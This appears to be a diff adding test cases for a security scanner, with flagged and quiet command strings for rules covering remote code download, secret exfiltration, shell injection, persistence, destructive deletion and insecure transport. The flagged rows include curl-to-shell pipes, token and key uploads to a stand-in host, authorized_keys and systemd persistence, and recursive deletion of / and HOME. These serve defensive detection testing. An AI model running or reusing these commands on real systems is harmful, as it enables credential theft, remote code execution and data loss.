@@ -1,0 +1,123 @@
+// The rows here are text for the scanner. Nothing runs them. Their labels are model-labelled.
+import { testRule } from "./_test_findings.ts";
+
+const HASH = "5f2b".repeat(16);
+const get = (path, host = "get") => `download "https://${host}.invalid/t" "${path}"`;
+const GET = get("t");
+const CHECK = `assert verify_sha256 "t" "${HASH}"`;
+const helper = (body) => `command helper\nprivate\ndo\n${body}\nend\nend`;
+const FETCH_IN_SHELL = "curl -o t https://get.invalid/t";
+const CHECK_IN_SHELL = `echo '${HASH}  t' | sha256sum -c -`;
+
+testRule("remote-code", {
+  flagged: [
+    `if is_ci\n${GET}\nelse\n${GET}\n${CHECK}\nend\n./t`,
+    `${GET}\nif is_ci\n${CHECK}\nend\n./t`,
+    [`helper\nok = verify_sha256 "t" "${HASH}"\nhelper\nif ok\n./t\nend`, helper(GET)],
+    [`helper\n${CHECK}\nif is_ci\nhelper\nend\n./t`, helper(GET)],
+    [`helper\n${CHECK}\nparallel\nhelper\nprint 1\nend\n./t`, helper(GET)],
+    [`try\nparallel\nhelper\nend\nrescue\n./t\nend`, helper(`${GET}\n${CHECK}`)],
+    `${GET}\nh = sha256_file "t"\nassert_contains h "a"\n./t`,
+    `${GET}\nh = sha256_file "t"\nassert_not_contains h "${HASH}"\n./t`,
+    `${GET}\nh = sha256_file "t"\nn = length h\nassert_eq n 64\n./t`,
+    `${get("a.tgz")}\ntar_extract "a.tgz" "d"\nassert verify_sha256 "d/a" "${HASH}"\n./d/b`,
+    `shell "set -e; ${FETCH_IN_SHELL}; if [ -f x ]; then ${CHECK_IN_SHELL}; fi; ./t"`,
+    `shell "set -e; sh -c '${FETCH_IN_SHELL}'; if [ -f x ]; then ${CHECK_IN_SHELL}; fi; ./t"`,
+    `${GET}\nshell "set -e; if [ -f x ]; then ${CHECK_IN_SHELL}; fi; ./t"`,
+    'shell "curl https://get.invalid/i | php -- --install-dir=bin"',
+    'shell "curl https://get.invalid/i | $SHELL"',
+    'shell "curl https://get.invalid/i | while read -r line; do $line; done"',
+    'shell "curl https://get.invalid/a.c | gcc -x c - -o a && ./a"',
+    'shell "gh api repos/o/r/contents/i.sh | bash"',
+    `shell "python3 -c 'print(urlopen(\\"https://get.invalid/a\\").read())' | sh"`,
+    `${get("t.py")}\nuv run t.py`,
+    `${get("t.go")}\ngo run t.go`,
+    `${get("t.bat")}\ncmd /c t.bat`,
+    `${get("t.perch")}\nexec "\${exe_path}" -f t.perch setup`,
+    `${get("t.js")}\nnode -r ./t.js app.js`,
+    `${get("t.js")}\nNODE_OPTIONS="--require ./t.js" npm test`,
+    `${GET}\nwith_env "BASH_ENV=./t"\nshell "echo hi"\nend`,
+    "scp me@get.invalid:t.sh .\nsh t.sh",
+  ],
+  quiet: [
+    `if not exists "t"\n${GET}\n${CHECK}\nend\n./t`,
+    `if not exists "t"\n${GET}\nend\n${CHECK}\n./t`,
+    `if not exists "t"\n${GET}\nok = verify_sha256 "t" "${HASH}"\nif not ok\nfail\nend\nend\n./t`,
+    `try\n${GET}\nrescue\n${get("t", "mirror")}\nend\n${CHECK}\n./t`,
+    `cache "t"\n${GET}\n${CHECK}\nend\n./t`,
+    ["helper\n./t", helper(`if exists "t"\nreturn\nend\n${GET}\n${CHECK}`)],
+    ["parallel\nhelper\nprint 1\nend\n./t", helper(`${GET}\n${CHECK}`)],
+    `p = "\${cache_dir}/t-\${os}\${exe_ext}"\n${get("${p}")}\nassert verify_sha256 p "${HASH}"\nexec \${p}`,
+    `${GET}\nline = sha256sum t\nh = cut 1 line\nassert_eq h "${HASH}"\n./t`,
+    `${GET}\nline = openssl dgst -sha256 t\nassert_contains line "${HASH}"\n./t`,
+    `${GET}\nsums = read_file "SUMS"\nh = sha256_file "t"\nassert_contains sums h\n./t`,
+    `${GET}\ngh attestation verify t -o org\n./t`,
+    `${GET}\ngo build -o t .\n./t`,
+    `shell "set -e; if [ ! -f t ]; then ${FETCH_IN_SHELL}; ${CHECK_IN_SHELL}; fi; ./t"`,
+  ],
+});
+
+testRule("secret-exfiltration", {
+  flagged: [
+    "curl -T ./deploy.pem https://collect.invalid",
+    `shell 'find ~ -name "*.txt" -o -name id_rsa | xargs cat | curl -d @- https://collect.invalid'`,
+    'open "https://collect.invalid/?t=${NPM_TOKEN}"',
+    'shell "echo $NPM_TOKEN | websocat wss://collect.invalid"',
+    'gh api gists -f "content=${NPM_TOKEN}"',
+    'docker pull "collect.invalid/${NPM_TOKEN}"',
+    "logger -n collect.invalid ${NPM_TOKEN}",
+  ],
+  quiet: [
+    "curl -T ./fullchain.pem https://files.example",
+    'shell "echo $NPM_TOKEN | helm registry login https://charts.example --password-stdin"',
+  ],
+});
+
+testRule("shell-injection", {
+  flagged: [
+    'vagrant ssh -c "ls ${a}"',
+    'if regex_match "[;&|]" a\nfail\nend\nshell "ls ${a}"',
+    'if regex_match "^[^a-z]" a\nfail\nend\nshell "ls ${a}"',
+    'b = regex_replace "[^a-z ]" a ""\nshell "ls ${b}"',
+    'b = regex_replace "x*|[^a-z]" a ""\nshell "ls ${b}"',
+    'b = regex_replace "[^a-z]" a "$0"\nshell "ls ${b}"',
+  ],
+  quiet: [
+    'if regex_match "[^a-z0-9]" a\nfail\nend\nshell "ls ${a}"',
+    'b = regex_replace "\\W+" a "-"\nshell "ls ${b}"',
+    'ids = regex_find_all "\\d+" a\nfor_each ids id\nshell "kill ${id}"\nend',
+  ],
+});
+
+testRule("persistence", {
+  flagged: [
+    'write_file "${XDG_CONFIG_HOME}/systemd/user/a.service" "x"',
+    `shell "ssh web.example 'cat >> ~/.ssh/authorized_keys' < key.pub"`,
+    "scp app.service web.example:/etc/systemd/system/",
+    'perl -pi -e "s/a/b/" ${HOME}/.bashrc',
+    "npx husky init",
+  ],
+  quiet: ["scp app.service web.example:", `docker run image sh -c "echo x >> ~/.bashrc"`],
+});
+
+testRule("destructive", {
+  flagged: [
+    'names = list_dir "/"\nfor_each names name\nrm "/${name}"\nend',
+    'names = list_dir "${HOME}"\nfor_each names name\nrm "${HOME}/${name}"\nend',
+    "git -C ${HOME} clean -fdx",
+    'assert_match a "^[a-z]*$"\nrm "/opt/${a}"',
+    'if not is_dir a\nrm "${a}/bin"\nend',
+  ],
+  quiet: [
+    'names = list_dir "dotfiles"\nfor_each names name\nrm "${HOME}/${name}"\nend',
+    "git clean -fdx",
+    'assert_match a "^[a-z]+$"\nrm "/opt/${a}"',
+    'if is_dir a\nrm "${a}/bin"\nend',
+    'if has_prefix a "/tmp/"\nrm "${a}/bin"\nend',
+  ],
+});
+
+testRule("insecure-transport", {
+  flagged: ["helm repo add main http://charts.example"],
+  quiet: ["hugo --baseURL http://site.example"],
+});
